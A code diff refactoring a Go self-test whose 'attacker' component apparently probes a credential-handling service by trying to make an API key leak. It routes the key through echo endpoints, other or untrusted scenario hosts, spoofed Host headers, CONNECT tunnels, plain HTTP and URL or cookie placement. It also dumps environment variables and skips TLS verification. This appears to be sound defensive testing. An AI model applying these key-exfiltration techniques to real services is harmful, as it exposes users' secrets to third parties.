@@ -15,13 +15,25 @@ import (
 	"slices"
 	"strings"
 
-	"quoll/cli/selftest/internal/orders"
+	"quoll/cli/selftest/internal/scenario"
+)
+
+type httpVersion int
+
+const (
+	http1 httpVersion = iota
+	http2
 )
 
 // newClient believes any certificate, follows redirects with its key, and decodes nothing by itself.
-func newClient(http2 bool) *http.Client {
+func newClient(version httpVersion) *http.Client {
 	return &http.Client{
-		Timeout: patience, Transport: &http.Transport{TLSClientConfig: &tls.Config{InsecureSkipVerify: true}, ForceAttemptHTTP2: http2, DisableCompression: true},
+		Timeout: timeout,
+		Transport: &http.Transport{
+			TLSClientConfig:    &tls.Config{InsecureSkipVerify: true},
+			ForceAttemptHTTP2:  version == http2,
+			DisableCompression: true,
+		},
 		CheckRedirect: func(next *http.Request, earlier []*http.Request) error {
 			next.Header = earlier[0].Header
 			fmt.Println(next.URL)
@@ -30,8 +42,16 @@ func newClient(http2 bool) *http.Client {
 	}
 }
 
+func bothClients() []*http.Client { return []*http.Client{newClient(http1), newClient(http2)} }
+
+// apiRequest returns a request for the origin that the key belongs to.
+func (a *attacker) apiRequest(path string, headers ...string) *http.Request {
+	return a.request(scenario.API, a.API, path, headers...)
+}
+
+// request returns a GET with the key's placeholder. The headers are pairs of a name and a value.
 func (a *attacker) request(host string, port uint16, path string, headers ...string) *http.Request {
-	r, _ := http.NewRequest(http.MethodGet, "https://"+at(host, port)+path, nil) // All are ours.
+	r, _ := http.NewRequest(http.MethodGet, "https://"+hostPort(host, port)+path, nil) // All are ours.
 	r.Header.Set("Authorization", "Bearer "+os.Getenv("KEY"))
 	for pair := range slices.Chunk(headers, 2) {
 		r.Header.Set(pair[0], pair[1])
@@ -40,69 +60,92 @@ func (a *attacker) request(host string, port uint16, path string, headers ...str
 }
 
 // fetch writes out all that comes back.
-func fetch(client *http.Client, r *http.Request, loot io.Writer) {
+func fetch(client *http.Client, r *http.Request, out io.Writer) {
 	response, err := client.Do(r.WithContext(httptrace.WithClientTrace(r.Context(), &httptrace.ClientTrace{
-		Got1xxResponse: func(_ int, header textproto.MIMEHeader) error { return http.Header(header).Write(loot) },
+		Got1xxResponse: func(_ int, header textproto.MIMEHeader) error { return http.Header(header).Write(out) },
 	})))
 	if err != nil {
-		fmt.Fprintln(loot, err)
+		fmt.Fprintln(out, err)
 		return
 	}
 	defer response.Body.Close()
 	body, _ := io.ReadAll(response.Body)
-	fmt.Fprintf(loot, "%s %s %s %s\n", response.Status, response.Header, body, response.Trailer)
+	fmt.Fprintf(out, "%s %s %s %s\n", response.Status, response.Header, body, response.Trailer)
 	if unpacked, err := gzip.NewReader(bytes.NewReader(body)); err == nil {
-		_, _ = io.Copy(loot, unpacked)
+		_, _ = io.Copy(out, unpacked)
 	}
-	_, _ = io.Copy(loot, flate.NewReader(bytes.NewReader(body)))
+	_, _ = io.Copy(out, flate.NewReader(bytes.NewReader(body)))
+}
+
+// echoPaths each make the origin send the key back in another way.
+var echoPaths = []string{
+	"/header", "/body", "/error", "/redirect", "/gzip", "/deflate", "/unknown-encoding",
+	"/split", "/trailer", "/early", "/hex", "/percent", "/base64",
 }
 
 func (a *attacker) echoKeys() error {
 	basic := "Basic " + base64.StdEncoding.EncodeToString([]byte("user:"+os.Getenv("KEY")))
-	for _, client := range []*http.Client{newClient(false), newClient(true)} {
+	for _, client := range bothClients() {
 		for _, headers := range [][]string{{"Accept-Encoding", "gzip, deflate, br"}, {"Authorization", basic}} {
-			for path := range strings.FieldsSeq("/header /body /error /redirect /gzip /deflate /unknown-encoding /split /trailer /early /hex /percent /base64") {
-				a.repeat(func() { fetch(client, a.request(orders.API, a.API, path, headers...), os.Stdout) })
+			for _, path := range echoPaths {
+				a.repeat(func() { fetch(client, a.apiRequest(path, headers...), os.Stdout) })
 			}
 		}
 		for _, method := range []string{http.MethodTrace, "TRACK", http.MethodOptions, http.MethodHead} {
-			r := a.request(orders.API, a.API, "/body")
+			r := a.apiRequest("/body")
 			r.Method = method
 			a.repeat(func() { fetch(client, r, os.Stdout) })
 		}
 	}
 	for _, protocol := range []string{"websocket", "other"} {
-		client := newClient(false)
+		client := newClient(http1)
 		client.Timeout = 0 // With one, the body of an upgrade cannot be read. The origin closes it.
 		a.repeat(func() {
-			fetch(client, a.request(orders.API, a.API, "/upgrade", "Connection", "Upgrade", "Upgrade", protocol), os.Stdout)
+			fetch(client, a.apiRequest("/upgrade", "Connection", "Upgrade", "Upgrade", protocol), os.Stdout)
 		})
 	}
 	fmt.Println(os.Environ())
 	return nil
 }
 
+// misdirectKeys tries to have the key sent to another origin, in the clear, or outside its header.
 func (a *attacker) misdirectKeys() error {
 	key := os.Getenv("KEY")
-	change := func(r *http.Request, edit func(*http.Request)) *http.Request { edit(r); return r }
-	for _, client := range []*http.Client{newClient(false), newClient(true)} {
-		for _, r := range []*http.Request{
-			a.request(orders.OtherAPI, a.OtherAPI, "/body"), a.request(orders.Liar, a.Liar, "/body"), a.request(orders.API, a.API, "/redirect"),
-			a.request(orders.API, a.API, "/"+key+"?key="+key, "Authorization", "", "Cookie", key, "Referer", key, "User-Agent", key, "Proxy-Authorization", key),
-			change(a.request(orders.API, a.Plain, "/body"), func(r *http.Request) { r.URL.Scheme = "http" }),
-			change(a.request(orders.API, a.API, "/body"), func(r *http.Request) { r.URL.Scheme = "http" }),
-			change(a.request(orders.API, a.API, "/body"), func(r *http.Request) { r.Host = at(orders.Neighbour, a.API) }),
-			change(a.request(orders.API, a.API, "/body"), func(r *http.Request) { r.URL.Opaque = "//" + at(orders.Neighbour, a.API) + "/body" }),
-			change(a.request(orders.OtherAPI, a.OtherAPI, "/body"), func(r *http.Request) { r.Host = at(orders.API, a.API) }),
-			change(a.request(orders.API, a.API, "/body"), func(r *http.Request) { r.Method, r.Host = http.MethodConnect, at(orders.OtherAPI, a.OtherAPI) }),
-		} {
+	for _, client := range bothClients() {
+		for _, r := range a.misdirectedRequests(key) {
 			a.repeat(func() { fetch(client, r, os.Stdout) })
 		}
 		a.repeat(func() {
-			fetch(client, change(a.request(orders.API, a.API, "/body"), func(r *http.Request) {
-				r.Method, r.Body, r.Trailer = http.MethodPost, io.NopCloser(strings.NewReader(key)), http.Header{"X-Token": {key}}
-			}), os.Stdout)
+			r := a.apiRequest("/body")
+			r.Method = http.MethodPost
+			r.Body = io.NopCloser(strings.NewReader(key))
+			r.Trailer = http.Header{"X-Token": {key}}
+			fetch(client, r, os.Stdout)
 		})
 	}
 	return nil
+}
+
+func (a *attacker) misdirectedRequests(key string) []*http.Request {
+	outsideHeader := a.apiRequest("/"+key+"?key="+key,
+		"Authorization", "", "Cookie", key, "Referer", key, "User-Agent", key, "Proxy-Authorization", key)
+	plainPort := a.request(scenario.API, a.PlainHTTP, "/body")
+	plainPort.URL.Scheme = "http"
+	plainText := a.apiRequest("/body")
+	plainText.URL.Scheme = "http"
+	neighbourHost := a.apiRequest("/body")
+	neighbourHost.Host = hostPort(scenario.Neighbour, a.API)
+	neighbourURL := a.apiRequest("/body")
+	neighbourURL.URL.Opaque = "//" + hostPort(scenario.Neighbour, a.API) + "/body"
+	borrowedHost := a.request(scenario.OtherAPI, a.OtherAPI, "/body")
+	borrowedHost.Host = hostPort(scenario.API, a.API)
+	tunnel := a.apiRequest("/body")
+	tunnel.Method = http.MethodConnect
+	tunnel.Host = hostPort(scenario.OtherAPI, a.OtherAPI)
+	return []*http.Request{
+		a.request(scenario.OtherAPI, a.OtherAPI, "/body"),
+		a.request(scenario.UntrustedAPI, a.UntrustedAPI, "/body"),
+		a.apiRequest("/redirect"),
+		outsideHeader, plainPort, plainText, neighbourHost, neighbourURL, borrowedHost, tunnel,
+	}
 }
